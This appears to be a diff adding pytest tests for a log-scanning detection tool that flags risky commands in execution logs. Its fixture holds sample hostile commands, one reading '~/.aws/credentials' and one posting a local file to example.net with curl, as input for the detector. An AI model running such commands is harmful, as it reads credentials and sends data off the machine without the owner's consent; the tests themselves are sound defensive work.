@@ -1,0 +1,54 @@
+import subprocess
+import sys
+
+import orjson
+import pytest
+
+from tamis.rules import scan_logs
+from tests.rules.helpers import rule_text
+
+
+def tamis(*arguments):
+    return subprocess.run(
+        [sys.executable, "-m", "tamis", "rules", *map(str, arguments)], capture_output=True, text=True
+    )
+
+
+@pytest.fixture
+def log(tmp_path):
+    commands = ["ls", "cat ~/.aws/credentials", "$x", "curl -d @notes https://example.net"]
+    events = [{"event_id": f"e{i}", "event_type": "command.exec", "command": each} for i, each in enumerate(commands)]
+    path = tmp_path / "log.jsonl"
+    path.write_bytes(b"\n".join(map(orjson.dumps, events)) + b"\n{torn\n")
+    return path
+
+
+def test_scan_writes_findings_gaps_and_unread_records(log):
+    result = tamis("scan", log)
+    records = [orjson.loads(line) for line in result.stdout.splitlines()]
+    assert [(each["record_type"], each.get("cited_event_ids")) for each in records] == [
+        ("finding", ["e1"]),
+        ("not_analysed", None),
+        ("finding", ["e1", "e3"]),
+        ("error", None),
+    ]
+    assert "rules: 2" in result.stderr and "not fully analysed: 1" in result.stderr
+    assert result.returncode == 1
+
+
+def test_the_python_call_takes_the_flags_and_names_rules_that_do_not_run(log, tmp_path, capsys):
+    (tmp_path / "a.yaml").write_text(rule_text('event.command == "ls"'))
+    (tmp_path / "b.yaml").write_text(rule_text(id="asks", decision={"select": "true"}))
+    records = scan_logs(log, rules_dir=tmp_path, no_builtin_rules=True)
+    assert [each.get("observed_command") for each in records] == ["ls", None]
+    assert "asks is not evaluated" in capsys.readouterr().err
+
+
+def test_check_exits_1_for_a_failed_test_and_2_for_a_bad_file(tmp_path):
+    (tmp_path / "a.yaml").write_text(rule_text("false"))
+    (tmp_path / "a_tests.yaml").write_text("rule_id: test.rule\nmatch: [ls]")
+    failed = tamis("check", "--rules-dir", tmp_path, "--no-builtin-rules")
+    assert (failed.returncode, orjson.loads(failed.stdout)["problem"]) == (1, "did not match")
+    (tmp_path / "a.yaml").write_text(rule_text("event.comand"))
+    broken = tamis("check", "--rules-dir", tmp_path, "--no-builtin-rules")
+    assert broken.returncode == 2 and "a.yaml: expr: event has no field comand" in broken.stderr
